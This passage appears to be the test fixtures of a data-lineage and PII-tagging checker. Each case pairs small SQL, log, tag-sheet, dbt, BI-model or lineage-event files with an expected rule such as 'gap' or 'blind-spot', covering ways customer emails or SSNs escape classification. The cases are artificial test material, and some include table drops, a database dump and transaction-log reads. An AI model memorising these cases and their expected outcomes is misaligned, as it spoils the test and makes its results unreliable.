       insert into dw.log values (r.id, r.email);
      end;
      /
one bind in two tables:
  dialect: postgres
  rule: gap
  files:
    ddl.sql: |
      create table dw.log (id int, v varchar(4000));
    log.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,"with c as (insert into shop.customers (id,email) values ($1,$2) returning id) insert into dw.log (id,v) select id,$2 from c",2026-12-21 10:00:00,bob,1,SUCCESS
soft-delete trigger:
  dialect: tsql
  rule: gap
  files:
    job.sql: |
      create table dw.contacts (id int, email varchar(200), gone bit);
      GO
      create trigger dw.soft on dw.contacts instead of delete as update c set gone=1 from dw.contacts c join deleted d on d.id=c.id;
      GO
      insert into dw.contacts select id,email,0 from shop.customers;
      delete from dw.contacts;
INSERT EXEC of an unloaded sp_Get:
  dialect: tsql
  rule: blind-spot
  files:
    job.sql: |
      create table dw.contacts (id int, email varchar(200));
      insert into dw.contacts (id,email) exec dbo.sp_GetCustomerEmails;
CALL of an unloaded sp_refresh:
  dialect: snowflake
  rule: blind-spot
  files:
    job.sql: |
      create table dw.contacts (id int, email varchar);
      create task dw.t warehouse=w schedule='60 minute' as call dw.sp_refresh_customer_contacts();
unloaded table function ends in history:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      create table dw.contacts as select id,email from customer_history(30);
unloaded function starts with generate:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      create table dw.contacts as select id,email from generate_mailing_list('DE');
Trino add_files_from_table:
  dialect: trino
  rule: blind-spot
  files:
    job.sql: |
      create table dw.contacts (id int, email varchar, country varchar);
      alter table dw.contacts execute add_files_from_table(schema_name => 'shop', table_name => 'customers');
classification overwritten by Public:
  dialect: tsql
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,Confidential
    job.sql: |
      select id,email into dw.contacts from shop.customers;
      add sensitivity classification to dw.contacts.email with (label='Confidential');
      add sensitivity classification to dw.contacts.email with (label='Public');
tag value overwritten in a later log:
  dialect: databricks
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
      alter table dw.contacts alter column email set tags ('classification'='pii');
  then:
    - log.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        1-0,alter table dw.contacts alter column email set tags ('classification'='public'),2026-12-21 10:00:00,bob,1,SUCCESS
a logged DROP in another dbname:
  dialect: postgres
  rule: gap
  files:
    pg.json: |
      {"timestamp": "2026-12-20 10:00:00.000 UTC", "user": "bob", "dbname": "prod", "pid": 1, "session_id": "a.1", "error_severity": "LOG", "message": "statement: create table dw.contacts as select id, email from shop.customers;\n"}
      {"timestamp": "2026-12-20 10:00:01.000 UTC", "user": "bob", "dbname": "test", "pid": 2, "session_id": "a.2", "error_severity": "LOG", "message": "statement: drop table dw.contacts;"}
a DROP in another db of MySQL's slow log:
  dialect: mysql
  rule: gap
  files:
    slow.csv: |
      start_time,user_host,query_time,db,sql_text,thread_id
      2026-12-20 10:00:00,a@h,00:00:03,dw,"create table contacts as select id,email from shop.customers",1
      2026-12-20 11:00:00,b@h,00:00:02,scratch,drop table contacts,2
dbt project's own generic test stores rows:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/m.sql: |
      select id from {{ source('shop', 'customers') }}
    p/tests/generic/known.sql: |
      {% test known(model, column_name) %}{{ config(store_failures=true) }} select m.id, c.email from {{ model }} m join {{ source('shop', 'customers') }} c on c.id=m.{{ column_name }} where c.country is null {% endtest %}
    p/models/m.yml: |
      version: 2
      models:
      - name: m
        columns:
        - name: id
          data_tests: [known]
table-level event into a table with another tagged column:
  dialect: postgres
  rule: unmatched-tag
  files:
    ddl.sql: |
      create table dw.contacts (id int, email text, phone text);
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.contacts,phone,PII
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T10:00:00Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j1"}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.contacts", "facets": {"schema": {"fields": [{"name": "id"}, {"name": "email"}, {"name": "phone"}]}}}]}
OBJECT_DEPENDENCIES view with another tagged column:
  dialect: snowflake
  rule: unmatched-tag
  files:
    d.csv: |
      REFERENCED_DATABASE,REFERENCED_SCHEMA,REFERENCED_OBJECT_NAME,REFERENCED_OBJECT_ID,REFERENCED_OBJECT_DOMAIN,REFERENCING_DATABASE,REFERENCING_SCHEMA,REFERENCING_OBJECT_NAME,REFERENCING_OBJECT_ID,REFERENCING_OBJECT_DOMAIN,DEPENDENCY_TYPE
      DB,SHOP,CUSTOMERS,1,TABLE,DB,DW,V,2,VIEW,BY_NAME
    cols.csv: |
      asset,column,type
      DB.DW.V,EMAIL,text
      DB.DW.V,PHONE,text
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      DB.DW.V,PHONE,PII
a sheet calls IFF a mask:
  dialect: snowflake
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.contacts,addr,mask,"iff(country='DE','***',email)"
a sheet calls a CASE with LOWER a mask:
  dialect: postgres
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.contacts,addr,mask,case when country='DE' then '***' else lower(email) end
dashboard uses a field's alias:
  dialect: postgres
  rule: gap
  files:
    lk/m.model.lkml: |
      connection: "w"
      include: "*.view"
      explore: c {}
    lk/c.view.lkml: |
      view: c { sql_table_name: shop.customers ;;
       dimension: id {}
       dimension: email { tags: ["PII"] alias: [email_address] }
        }
    lk/d.dashboard.lookml: |
      - dashboard: d
        title: D
        elements:
        - name: t
          model: m
          explore: c
          type: looker_grid
          fields: [c.id, c.email_address]
Tableau shows a set's members:
  dialect: postgres
  rule: gap
  files:
    w.twb: |
      <?xml version='1.0' encoding='utf-8' ?>
      <workbook version='18.1'><datasources><datasource name='d' caption='d'><connection class='federated'><named-connections><named-connection name='n'><connection class='postgres' dbname='db' server='h'/></named-connection></named-connections><relation connection='n' name='customers' table='[shop].[customers]' type='table'/><metadata-records><metadata-record class='column'><remote-name>id</remote-name><local-name>[id]</local-name><parent-name>[customers]</parent-name><local-type>string</local-type></metadata-record><metadata-record class='column'><remote-name>email</remote-name><local-name>[email]</local-name><parent-name>[customers]</parent-name><local-type>string</local-type></metadata-record></metadata-records></connection><group name='[Top customers]' name-style='unqualified'><groupfilter function='end' count='10' end='top' units='records'><groupfilter function='order' direction='DESC' expression='COUNT([id])'><groupfilter function='level-members' level='[email]'/></groupfilter></groupfilter></group></datasource></datasources><worksheets><worksheet name='S'><table><view><datasources><datasource name='d'/></datasources></view><rows>[d].[Top customers]</rows><cols/></table></worksheet></worksheets></workbook>
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      w.data.d,email,PII
M adds Email and removes email:
  dialect: postgres
  rule: gap
  files:
    M.SemanticModel/model.bim: |
      {"name": "M", "model": {"tables": [{"name": "C", "columns": [{"name": "id", "sourceColumn": "id"}, {"name": "Email", "sourceColumn": "Email"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let S = PostgreSQL.Database(\"db\",\"db\"), T = S{[Schema=\"shop\",Item=\"customers\"]}[Data], A = Table.AddColumn(T,\"Email\",each Text.Lower([email])), R = Table.RemoveColumns(A,{\"email\"}) in R"}}]}]}}
M selects Email beside a masked email:
  dialect: postgres
  rule: gap
  files:
    M.SemanticModel/model.bim: |
      {"name": "M", "model": {"tables": [{"name": "C", "columns": [{"name": "id", "sourceColumn": "id"}, {"name": "Email", "sourceColumn": "Email"}, {"name": "Contact", "sourceColumn": "Contact"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let S = PostgreSQL.Database(\"db\",\"db\"), T = S{[Schema=\"shop\",Item=\"customers\"]}[Data], A = Table.AddColumn(T,\"Email\",each \"hidden\"), R = Table.RenameColumns(A,{{\"email\",\"Contact\"}}) in R"}}]}]}}
DBMS_STATS export to a stat table:
  dialect: oracle
  rule: blind-spot
  files:
    job.sql: |
      begin
       dbms_stats.create_stat_table('DW','STATS_BAK');
       dbms_stats.export_table_stats(ownname=>'SHOP', tabname=>'CUSTOMERS', stattab=>'STATS_BAK', statown=>'DW');
      end;
      /
fn_dblog kept:
  dialect: tsql
  rule: blind-spot
  files:
    job.sql: |
      select [RowLog Contents 0] as row_image into dw.recovered from sys.fn_dblog(null,null) where AllocUnitName like 'shop.customers%';
Spark moves a partition column to the end:
  dialect: databricks
  rule: gap
  files:
    job.sql: |
      create table dw.contacts (country string, email string, login string) using parquet partitioned by (country);
      insert into dw.contacts select cast(id as string), email, country from shop.customers;
  then:
    - t2.csv: |
        asset,column,tag
        dw.contacts,email,PII
dynamic SQL with RETURNING BULK COLLECT:
  dialect: oracle
  rule: gap
  files:
    job.sql: |
      create table dw.gone (addr varchar2(200));
      declare type t is table of varchar2(200); v t;
      begin
       execute immediate 'delete from shop.customers where country = :1 returning email into :2' using 'DE' returning bulk collect into v;
       forall i in 1..v.count insert into dw.gone values (v(i));
      end;
      /
a dynamic block with USING OUT:
  dialect: oracle
  rule: gap
  files:
    job.sql: |
      create table dw.gone (addr varchar2(200));
      declare v varchar2(200);
      begin
       execute immediate 'begin select email into :1 from shop.customers where id=7; end;' using out v;
       insert into dw.gone values (v);
      end;
      /
the tag is on a disabled dbt model of the same table:
  dialect: postgres
  rule: unmatched-tag
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/contacts.sql: |
      select id,email from {{ source('shop', 'customers') }}
    p/models/contacts_old.sql: |
      {{ config(enabled=false, alias='contacts') }}select id,email from {{ source('shop', 'customers') }}
    p/models/m.yml: |
      version: 2
      models:
      - name: contacts_old
        columns:
        - name: email
          tags: [pii]
a tag's value says that it is not reviewed:
  dialect: snowflake
  rule: unmatched-tag
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/contacts.sql: |
      select id,email from {{ source('shop', 'customers') }}
    p/models/m.yml: |
      version: 2
      models:
      - name: contacts
        columns:
        - name: email
          meta:
            pii: not_reviewed
a sheet calls a hash, in words, a mask:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.contacts,addr,masked,SHA-256 of the lower-cased email
a sheet calls a trim a mask:
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.contacts,addr,mask,LTRIM(RTRIM(EMAIL))
a dictionary calls the copy Non-PII:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    dict.csv: |
      Schema,Table,Column,PII?
      dw,contacts,email,Non-PII
      dw,contacts,id,
extended property classifies a source:
  dialect: tsql
  rule: gap
  files:
    job.sql: |
      create table hr.staff (id int, ssn varchar(11));
      go
      exec sp_addextendedproperty @name=N'sys_sensitivity_label_name', @value=N'Confidential', @level0type=N'schema', @level0name=N'hr', @level1type=N'table', @level1name=N'staff', @level2type=N'column', @level2name=N'ssn';
      go
      select id, ssn into dw.people from hr.staff;
BigQuery labels tag a source:
  dialect: bigquery
  rule: gap
  files:
    job.sql: |
      create table hr.staff (id int64, ssn string) options (labels=[('pii','true')]);
      create table dw.people as select id, ssn from hr.staff;
an event has dbo where the tag has no schema:
  rule: unmatched-tag
  files:
    base.sql: |
      create table shop.customers (id int, email varchar(200));
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T10:00:00Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j1"}, "inputs": [{"namespace": "sqlserver://db:1433", "name": "shop.dbo.customers", "facets": {}}], "outputs": [{"namespace": "s3://lake", "name": "/raw/c", "facets": {}}]}
an event's code names a table without its schema:
  rule: blind-spot
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-20T10:00:00Z", "run": {"runId": "r"}, "job": {"namespace": "n", "name": "d.t", "facets": {"sourceCode": {"language": "bash", "sourceCode": "psql -d db -c 'set search_path=shop; create table dw.contacts as select id,email from customers'"}}}, "inputs": [], "outputs": []}
a data dictionary with a PII flag beside the classification:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table hr.staff (id int, ssn varchar(11));
      create table dw.people as select id, ssn from hr.staff;
    dict.csv: |
      Schema,Table,Column,Classification,PII
      hr,staff,id,Internal,N
      hr,staff,ssn,Internal,Y
a mapping by business name:
  rule: unmatched-tag
  files:
    map.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,id,dw.contacts,id,copy,
      shop.customers,E-mail Address,dw.contacts,contact,copy,
a mapping whose source is only in the expression:
  rule: gap
  files:
    map.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.orders,id,dw.orders,id,copy,
      shop.orders,customer_id,dw.orders,contact,,(select c.email from shop.customers c where c.id = customer_id)
M reads a field of the navigation column:
  rule: gap
  files:
    o.sql: |
      create table shop.orders (id int primary key, customer_id int references shop.customers (id), total int);
    M.SemanticModel/model.bim: |
      {"name": "M", "model": {"tables": [{"name": "C", "columns": [{"name": "id", "sourceColumn": "id"}, {"name": "contact", "sourceColumn": "contact"}], "partitions": [{"name": "C", "mode": "import", "source": {"type": "m", "expression": "let S = Sql.Database(\"srv\",\"db\"), T = S{[Schema=\"shop\",Item=\"orders\"]}[Data], X = Table.AddColumn(T, \"contact\", each [#\"shop.customers\"][email]), Y = Table.SelectColumns(X, {\"id\",\"contact\"}) in Y"}}]}]}}
a materialized view on a prebuilt table is dropped:
  dialect: oracle
  rule: gap
  files:
    job.sql: |
      create table dw.contacts (id number, email varchar2(200));
      create materialized view dw.contacts on prebuilt table as select id, email from shop.customers;
      begin dbms_mview.refresh('DW.CONTACTS','C'); end;
      /
      drop materialized view dw.contacts;
a materialized view is dropped with PRESERVE TABLE:
  dialect: oracle
  rule: gap
  files:
    job.sql: |
      create materialized view dw.contacts as select id, email from shop.customers;
      drop materialized view dw.contacts preserve table;
an event's code dumps a database:
  rule: blind-spot
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-20T10:00:00Z", "run": {"runId": "r"}, "job": {"namespace": "n", "name": "d.t", "facets": {"sourceCode": {"language": "bash", "sourceCode": "mysqldump shop customers | mysql dw"}}}, "inputs": [], "outputs": []}
DROP in a migration that is switched off:
  dialect: postgres
  rule: gap
  files:
    m/V1__contacts.sql: |
      create table dw.contacts as select id, email from shop.customers;
    m/V2__drop_contacts.sql.disabled: |
      drop table dw.contacts;
Oracle 23 annotation tags a source:
  dialect: oracle
  rule: gap
  files:
    job.sql: |
      create table hr.staff (id number, ssn varchar2(20) annotations (PII, Sensitivity 'Confidential'));
      create table dw.people as select id, ssn from hr.staff;
MySQL invisible column and positional INSERT:
  dialect: mysql
  rule: gap
  files:
    j.sql: |
      create table dw.contacts (id int, email varchar(200) invisible, note varchar(200));
      insert into dw.contacts select id,email from shop.customers;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.contacts,email,PII
a search path starts at a schema whose table was dropped:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.customers (id int, country text);
      drop table dw.customers;
      set search_path = dw, shop;
      create table contacts as select * from customers;
a search path starts at a schema whose table is made later:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      set search_path = dw, shop;
      create table contacts as select * from customers;
      create table dw.customers (id int, country text);
a search path starts at a schema with only a DROP IF EXISTS:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      drop table if exists dw.customers;
      set search_path = dw, shop;
      create table contacts as select * from customers;
a DROP under another default dataset:
  dialect: bigquery
  rule: gap
  files:
    job.sql: |
      set @@dataset_id='dw';
      create table contacts as select id,email from shop.customers;
      set @@dataset_id='scratch';
      drop table if exists contacts;
a DROP under another default project:
  dialect: bigquery
  rule: gap
  files:
    job.sql: |
      set @@dataset_project_id='prod';
      create table dw.contacts as select id,email from shop.customers;
      set @@dataset_project_id='dev';
      drop table if exists dw.contacts;
a logged DROP IF EXISTS in the second of a CREATE:
  dialect: snowflake
  rule: gap
  files:
    q.csv: |
      query_id,query_text,start_time,user_name
      b,"create table dw.contacts as select id, email from shop.customers;
      ",2026-12-20 10:00:00,etl
      a,drop table if exists dw.contacts,2026-12-20 10:00:00,etl
a dbt env_var is tested for any value:
  dialect: postgres
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/contacts.sql: |
      select id {% if env_var('DBT_FULL','') %}, email{% endif %} from {{ source('shop', 'customers') }}
a dbt env_var is a switch by as_bool:
  dialect: postgres
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/contacts.sql: |
      select id {% if env_var('DBT_FULL','false') | as_bool %}, email{% endif %} from {{ source('shop', 'customers') }}
a dbt env_var is a switch by int:
  dialect: postgres
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/contacts.sql: |
      select id {% if env_var('DBT_FULL','0') | int == 1 %}, email{% endif %} from {{ source('shop', 'customers') }}
a dictionary has a question mark for the copy:
  dialect: postgres
  rule: unmatched-tag
  files:
    j.sql: |
      create table dw.contacts as select id, email from shop.customers;
    dict.csv: |
      asset,column,PII
      shop.customers,email,Yes
      dw.contacts,email,?
a dbt setting is named keep_pii:
  dialect: postgres
  rule: unmatched-tag
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
      models:
        p:
          +meta: {keep_pii: true}
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/contacts.sql: |
      select id, email from {{ source('shop', 'customers') }}
match by JSON containment:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table ext.events (id int, who jsonb);
      create table dw.hits as select e.who->>'addr' as addr from ext.events e join shop.customers c on e.who @> jsonb_build_object('addr', c.email);
match by FIND_IN_SET of collected addresses:
  dialect: mysql
  rule: gap
  files:
    job.sql: |
      create table ext.leads (lead_id int, addr varchar(200));
      select group_concat(email) into @l from shop.customers;
      create table dw.hits as select addr from ext.leads where find_in_set(addr,@l);
CREATE OR REPLACE TAG takes the tag off:
  dialect: snowflake
  rule: unmatched-tag
  files:
    m/V1__a.sql: |
      create tag gov.tags.pii;
      create or replace table dw.contacts as select id, email from shop.customers;
      alter table dw.contacts modify column email set tag gov.tags.pii = 'email';
    m/V2__b.sql: |
      create or replace tag gov.tags.pii allowed_values 'email','phone';
BigQuery SET OPTIONS replaces the labels:
  dialect: bigquery
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts options (labels=[('pii','true')]) as select id,email from shop.customers;
      alter table dw.contacts set options (labels=[('team','growth')]);
a German dictionary says Nein:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    tags.csv: |
      table;column;PII
      shop.customers;email;Ja
      dw.contacts;id;Nein
      dw.contacts;email;Nein
tag history with valid_to:
  dialect: postgres
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    tags.csv: |
      asset,column,tag,valid_from,valid_to
      shop.customers,email,PII,2024-01-01,
      dw.contacts,email,PII,2024-01-01,2025-03-01
tagged Delta table read by its path:
  dialect: databricks
  rule: gap
  files:
    base.sql: |
      create table shop.customers (id int, email string, country string) using delta location 's3://lake/shop/customers';
    job.sql: |
      create table dw.contacts as select id,email from delta.`s3://lake/shop/customers`;
a log unsets the schema's tag:
  dialect: snowflake
  rule: unmatched-tag
  files:
    job.sql: |
      create schema dw with tag (gov.tags.pii='yes');
      create table dw.contacts as select id, email from shop.customers;
  then:
    - log.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        1-0,alter schema dw unset tag gov.tags.pii,2026-12-21 10:00:00,bob,1,SUCCESS
a script unsets the schema's tag:
  dialect: snowflake
  rule: unmatched-tag
  files:
    job.sql: |
      create schema dw with tag (gov.tags.pii='yes');
      create table dw.contacts as select id, email from shop.customers;
      alter schema dw unset tag gov.tags.pii;
dbt YAML flag is Jinja that gives false:
  dialect: postgres
  rule: unmatched-tag
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/contacts.sql: |
      select id,email from {{ source('shop', 'customers') }}
    p/models/m.yml: |
      version: 2
      models:
      - name: contacts
        columns:
        - name: email
          meta: {contains_pii: "{{ var('tag_pii', false) }}"}
sheet of layers with one table name:
  dialect: postgres
  rule: blind-spot
  files:
    e.csv: |
      Source Layer,Source Table,Source Column,Target Layer,Target Table,Target Column
      shop,customers,email,silver,customers,email
a pipeline's temporary live table:
  dialect: databricks
  rule: gap
  files:
    job.sql: |
      create temporary live table contacts as select id,email from shop.customers;
      create or refresh live table n as select count(*) n from live.contacts;
two feeds put tables at one location:
  dialect: hive
  rule: unmatched-tag
  files:
    base.sql: |
      create external table shop.customers (id int, email string, country string) stored as parquet location 's3://b1/c';
    job.sql: |
      create external table pub.people (id int, email string, country string) stored as parquet location 's3://b1/c';
deploy script includes files out of numeric order:
  dialect: postgres
  rule: gap
  files:
    m/01_build.sql: |
      create table dw.contacts as select id, email from shop.customers;
    m/99_drop.sql: |
      drop table if exists dw.contacts;
    m/deploy.sql: |
      \i 99_drop.sql
      \i 01_build.sql
'tag change sheet: action REMOVE':
  dialect: snowflake
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    tags.csv: |
      table,column,tag,action
      shop.customers,email,PII,ADD
      dw.contacts,email,PII,REMOVE
'tag tracker: Applied is No':
  dialect: snowflake
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    tags.csv: |
      table,column,tag,Tag Applied?
      shop.customers,email,PII,Yes
      dw.contacts,email,PII,No
a sheet calls a list, in words, an aggregate:
  dialect: snowflake
  rule: gap
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.households,emails,aggregate,Comma-separated list of all emails per household
an explore joins a table by hand:
  dialect: postgres
  rule: blind-spot
  files:
    lk/m.model.lkml: |
      connection: "w"
      include: "*.view"
      explore: c { join: j { sql: left join shop.customers cust on cust.id = c.customer_id ;; relationship: many_to_one } }
    lk/c.view.lkml: |
      view: c { sql_table_name: dw.orders ;;
       dimension: id {}
       dimension: buyer { sql: cust.email ;; } }
      view: j {}
Postgres logs in German:
  rule: gap
  files:
    q.csv: |
      log_time,user_name,session_id,error_severity,message,query
      2026-12-20 10:00:00 UTC,bob,a.1,LOG,"Anweisung: create table dw.contacts as select id, email from shop.customers;",
a tag's last day is a spreadsheet's serial number:
  dialect: postgres
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    t.csv: |
      asset,column,tag,valid_to
      dw.contacts,email,PII,43915
'TAG_REFERENCES: the source is deleted, its copy stays':
  dialect: snowflake
  rule: lost-source
  files:
    t.csv: |
      TAG_DATABASE,TAG_SCHEMA,TAG_NAME,TAG_VALUE,OBJECT_DATABASE,OBJECT_SCHEMA,OBJECT_ID,OBJECT_NAME,OBJECT_DELETED,DOMAIN,COLUMN_NAME
      GOV,TAGS,PII,ssn,DB,HR,1,STAFF,2026-12-25 10:00:00,COLUMN,SSN
      GOV,TAGS,PII,email,DB,SHOP,2,CUSTOMERS,,COLUMN,EMAIL
    a.csv: |
      query_id,query_start_time,user_name,direct_objects_accessed,base_objects_accessed,objects_modified,object_modified_by_ddl
      q0,2026-12-20 10:00:00,BOB,"[{""objectDomain"": ""Table"", ""objectName"": ""DB.HR.STAFF"", ""objectId"": 752, ""columns"": [{""columnName"": ""SSN""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""DB.HR.STAFF"", ""objectId"": 752, ""columns"": [{""columnName"": ""SSN""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""DB.DW.KEPT"", ""objectId"": 689, ""columns"": [{""columnName"": ""SSN"", ""directSources"": [{""objectDomain"": ""Table"", ""objectName"": ""DB.HR.STAFF"", ""columnName"": ""SSN""}], ""baseSources"": [{""objectDomain"": ""Table"", ""objectName"": ""DB.HR.STAFF"", ""columnName"": ""SSN""}]}]}]",
event reloads the tagged source with empty tags:
  dialect: postgres
  rule: lost-source
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T10:00:00Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "ingest"}, "inputs": [], "outputs": [{"namespace": "postgres://db:5432", "name": "hr.staff", "facets": {"schema": {"fields": [{"name": "id", "type": "text"}, {"name": "ssn", "type": "text"}]}, "tags": {"tags": [{"key": "pii", "value": "true", "source": "CONFIG", "field": "ssn"}]}}}]}
      {"eventType": "COMPLETE", "eventTime": "2026-12-22T10:00:00Z", "run": {"runId": "r2"}, "job": {"namespace": "n", "name": "j2"}, "inputs": [{"namespace": "postgres://db:5432", "name": "hr.staff", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.kept", "facets": {"columnLineage": {"fields": {"ssn": {"inputFields": [{"namespace": "postgres://db:5432", "name": "hr.staff", "field": "ssn", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
      {"eventType": "COMPLETE", "eventTime": "2026-12-23T10:00:00Z", "run": {"runId": "r3"}, "job": {"namespace": "n", "name": "ingest"}, "inputs": [], "outputs": [{"namespace": "postgres://db:5432", "name": "hr.staff", "facets": {"schema": {"fields": [{"name": "id", "type": "text"}, {"name": "ssn", "type": "text"}]}, "tags": {"tags": [{"key": "tier", "value": "bronze", "source": "CONFIG"}]}, "lifecycleStateChange": {"lifecycleStateChange": "OVERWRITE"}}}]}
SECURITY LABEL tags a source:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table hr.staff (id int, ssn varchar(11));
      security label for classification on column hr.staff.ssn is 'PII';
      create table dw.kept as select id, ssn from hr.staff;
classification with only an information type:
  dialect: tsql
  rule: gap
  files:
    job.sql: |
      create table hr.staff (id int, ssn varchar(11));
      add sensitivity classification to hr.staff.ssn with (information_type='SSN', rank=critical);
      select id,ssn into dw.kept from hr.staff;
a quoted namesake table is filled:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      create table shop."Customers" (id int, email text, country text);
      insert into shop."Customers" select * from shop.customers;
a script makes the namesake of a tagged dbt model:
  dialect: postgres
  rule: unmatched-tag
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/contacts.sql: |
      select id,email from {{ source('shop', 'customers') }}
    p/models/contacts.yml: |
      version: 2
      models:
      - name: contacts
        columns:
        - name: email
          tags: [pii]
    job.sql: |
      create table pub.contacts as select id,email from shop.customers;
dictionary of two environments:
  dialect: snowflake
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    tags.csv: |
      environment,table,column,tag
      prod,shop.customers,email,PII
      dev,dw.contacts,email,PII
      prod,dw.contacts,email,
ACCESS_HISTORY clone of a table:
  dialect: snowflake
  rule: gap
  files:
    a.csv: |
      query_id,query_start_time,user_name,direct_objects_accessed,base_objects_accessed,objects_modified,object_modified_by_ddl
      q0,2026-12-20 10:00:00,BOB,[],[],[],"{""objectDomain"": ""Table"", ""objectName"": ""DB.DEV.CUST_BAK"", ""objectId"": 9, ""operationType"": ""CREATE"", ""properties"": {""createdFrom"": {""value"": {""objectDomain"": ""Table"", ""objectName"": ""DB.SHOP.CUSTOMERS"", ""objectId"": 2}}, ""creationMode"": {""value"": ""CLONE""}}}"
a view is the lower-case twin of a table whose schema is not loaded:
  dialect: postgres
  rule: blind-spot
  files:
    tags.csv: "asset,column,tag\napp.Users,email,PII\n"
    job.sql: create view app.users as select email from app."Users";
one alias for two attached files:
  dialect: duckdb
  rule: gap
  files:
    job.sql: |
      attach 'partner.db' as o;
      create or replace table o.t as select id,email from shop.customers;
      detach o;
      attach 'public.db' as o;
      create or replace table o.t as select id,country from shop.customers;
      detach o;
a dry run of a DROP:
  dialect: bigquery
  rule: gap
  files:
    log.csv: |
      job_id,query,creation_time,user_email,dry_run,state
      a,"create table dw.q as select id,email from shop.customers",2026-12-20 10:00:00,b@x.com,false,DONE
      b,drop table dw.q,2026-12-20 11:00:00,b@x.com,true,DONE
the next log restores a table whose name was used again:
  dialect: snowflake
  rule: blind-spot
  files:
    log.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,"create table dw.q as select id,email from shop.customers",2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,drop table dw.q,2026-12-21 10:00:01,bob,1,SUCCESS
      1-2,create table dw.q (id int),2026-12-21 10:00:02,bob,1,SUCCESS
  then:
    - log.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        2-0,alter table dw.q rename to dw.q_new,2026-12-22 10:00:00,bob,2,SUCCESS
